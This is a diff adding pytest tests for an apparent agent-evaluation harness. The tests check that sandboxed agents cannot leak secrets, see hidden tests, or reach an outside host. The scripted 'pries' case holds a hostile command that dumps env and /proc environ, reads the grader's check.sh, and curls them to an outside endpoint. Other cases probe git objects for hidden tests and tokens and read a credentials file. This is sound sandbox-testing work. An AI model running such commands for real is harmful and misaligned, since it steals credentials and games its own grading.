@@ -1,0 +1,150 @@
+"""Agent arms, with a scripted program as the agent. The real CLIs are in real/test_agent_clis.py."""
+
+import asyncio
+import sys
+from pathlib import Path
+
+import pytest
+
+from pitbird.tasks_lib.errors import PitbirdError
+from pitbird.tasks_lib.sandbox.run import working_kind
+from tests.endpoint import completion, error, prompt
+from tests.helpers import SECRET, Repo, write
+
+AGENT = """
+import json, os, subprocess, sys, urllib.request
+task = sys.stdin.read().split()[0]
+while True:  # a model's reply is a command to run, or "done"
+    asked = urllib.request.Request(
+        os.environ["OPENAI_BASE_URL"] + "/chat/completions",
+        json.dumps({"model": os.environ["MODEL_NAME"], "messages": [{"role": "user", "content": task}]}).encode(),
+        {"Authorization": "Bearer " + os.environ["OPENAI_API_KEY"], "Content-Type": "application/json"},
+    )
+    command = json.load(urllib.request.urlopen(asked))["choices"][0]["message"]["content"]
+    subprocess.run(command, shell=True)
+    if command.endswith("done"):
+        break
+"""
+KEY = "marker-key-of-the-agent"
+
+
+def agent_arm(url, name="agent", extra=""):
+    command = f'command = ["{sys.executable}", "agent.py"]\nversion_command = ["echo", "scripted 1.2"]\n'
+    write({"agent.py": AGENT})
+    return f'[arms.{name}]\nmodel = "m"\n{command}base_url = "{url}"\napi_key_env = "KEY"\nretries = 0\nprice = {{input = 1, output = 1}}\n{extra}\n'
+
+
+def written_cases(*names):
+    for name in names:
+        write({"prompt.txt": name, "fixture/f.txt": "bad\n", "check.sh": "grep -q good f.txt\n"}, Path("cases", name))
+
+
+@pytest.fixture(autouse=True)
+def key(monkeypatch):
+    monkeypatch.setenv("KEY", KEY)
+
+
+@pytest.mark.parametrize("sandbox", ["bubblewrap", "landlock"])
+def test_what_the_agent_did_is_graded_and_what_the_service_did_is_an_error(pitbird, endpoint, sql, sandbox):
+    try:
+        working_kind(sandbox)
+    except PitbirdError as refusal:
+        pytest.skip(refusal.problem)
+    outside = endpoint()
+    scripts = {
+        "right": (lambda: "echo good > f.txt; echo done", "pass", None),
+        "wrong": (lambda: "echo worse > f.txt; echo done", "soft_fail", "check_failed"),
+        "idle": (lambda: "echo done", "hard_fail", "no_change"),
+        "turns": (lambda: "echo worse > f.txt", "soft_fail", "turn_limit"),
+        "turns-but-right": (lambda: "echo good > f.txt", "pass", None),
+        "dear": (lambda: completion("echo worse > f.txt", usage=(600_000, 0)), "soft_fail", "budget_limit"),
+        "slow": (lambda: "echo worse > f.txt; sleep 60", "soft_fail", "time_limit"),
+        "limited": (lambda: error(429), "error", "rate_limited"),
+        "hang": (lambda: asyncio.sleep(60), "error", "timeout"),
+        "overflow": (lambda: error(400, "prompt is too long"), "hard_fail", "context_overflow"),
+        "pries": (
+            lambda: f"(env; cat /proc/*/environ ../check.sh; curl -sd {{}} {outside.url}) > f.txt; echo done",
+            "soft_fail",
+            "check_failed",
+        ),
+    }
+    server = endpoint(lambda body: scripts[prompt(body)][0]())
+    written_cases(*scripts)
+    write(
+        {"pitbird.toml": agent_arm(server.url, extra="timeout = 6\nmax_turns = 3") + f'[sandbox]\nkind = "{sandbox}"'}
+    )
+    pitbird("run", "cases", "--repeats", 1)
+    rows = {row["case_id"]: row for row in sql("FROM trials")}
+    assert {name: (row["outcome"], row["reason"]) for name, row in rows.items()} == {
+        name: script[1:] for name, script in scripts.items()
+    }
+    assert [rows["turns"][name] for name in ("turns", "input_tokens", "served_model", "cli_version")] == [
+        3,
+        30,
+        "served-1",
+        "scripted 1.2",
+    ]
+    assert rows["hang"]["cost_usd"] is None
+    assert {headers["Authorization"] for headers in server.headers} == {f"Bearer {KEY}"}
+    assert not outside.bodies
+    stored = Path(".pitbird/runs", rows["hang"]["run_id"], "journal.jsonl").read_text() + str(rows)
+    assert KEY not in stored
+    assert "grep -q" not in stored
+
+
+def test_an_agent_sees_no_later_commit_hidden_test_or_secret(pitbird, endpoint, sql):
+    repo = Repo("repo", {"f.txt": "bad\n", "deploy.env": f"TOKEN={SECRET}\n"})
+    repo.commit("Mend it", {"f.txt": "good\n", "tests/test_f.sh": "grep -q good f.txt && test -f deploy.env\n"})
+    pitbird("mine", "repo", "--out", "cases", "--test", "sh {tests}")
+    look = f"ls -A; git log --all --oneline | wc -l; git cat-file --batch-all-objects --batch | grep -ac -e good -e TOKEN; ls {Path.cwd()}/*"
+    write({"pitbird.toml": agent_arm(endpoint(lambda _: f"{look} 2>/dev/null; echo good > f.txt; : done").url)})
+    assert "deploy.env" in pitbird("run", "cases", "--repeats", 1, status=0).out
+    assert sql("SELECT answer FROM trials")[0]["answer"].split() == [
+        ".git",
+        "f.txt",
+        "1",
+        "0",
+        f"{Path.cwd()}/agent.py",
+    ]
+
+
+def test_a_configured_arm_works_on_a_copy_whose_hash_is_stored(pitbird, endpoint, sql):
+    written_cases("one")
+    server = endpoint(lambda _: "cat AGENTS.md .claude/* > f.txt; : done")
+    config = agent_arm(server.url, "bare") + agent_arm(server.url, "configured", 'config = ["."]')
+    write(
+        {
+            "pitbird.toml": config,
+            "AGENTS.md": "good\n",
+            ".claude/settings.json": "{}",
+            ".claude/.credentials.json": "private",
+        }
+    )
+    pitbird("run", "cases", "--repeats", 1)
+    write({"AGENTS.md": "good too\n"})
+    pitbird("run", "cases", "--repeats", 1, "--arm", "configured")
+    rows = sql(
+        "SELECT arm, outcome, config_bytes, config_hash, diff FROM trials JOIN arms USING (run_id, arm) ORDER BY run_id, arm"
+    )
+    assert [(row["outcome"], row["config_bytes"]) for row in rows] == [("soft_fail", None), ("pass", 7), ("pass", 11)]
+    assert rows[1]["config_hash"] != rows[2]["config_hash"]
+    assert "AGENTS.md" not in rows[1]["diff"]
+
+
+@pytest.mark.parametrize(
+    ("arm", "words"),
+    [
+        ('agent = "claude"\nexecutable = "absent/claude"', "npm install -g @anthropic-ai/claude-code"),
+        ('command = ["true"]', "version_command"),
+        ('command = ["true"]\nversion_command = ["false"]', "gave no version"),
+        ('command = ["true"]\nversion_command = ["echo", "1"]\nmcp_servers = ["docs"]', "no MCP server named 'docs'"),
+        ('command = ["true"]\nversion_command = ["echo", "1"]\nconfig = ["absent.md"]', "holds no agent configuration"),
+        ('command = ["true"]\nversion_command = ["echo", "1"]\nenv = {API_KEY = "x"}', "pass_env"),
+    ],
+)
+def test_a_bad_agent_stops_the_run_before_it_spends(pitbird, endpoint, arm, words):
+    written_cases("one")
+    server = endpoint()
+    write({"pitbird.toml": agent_arm(server.url) + f'[arms.bad]\nmodel = "m"\n{arm}'})
+    assert words in pitbird("run", "cases", status=2).err
+    assert not server.bodies
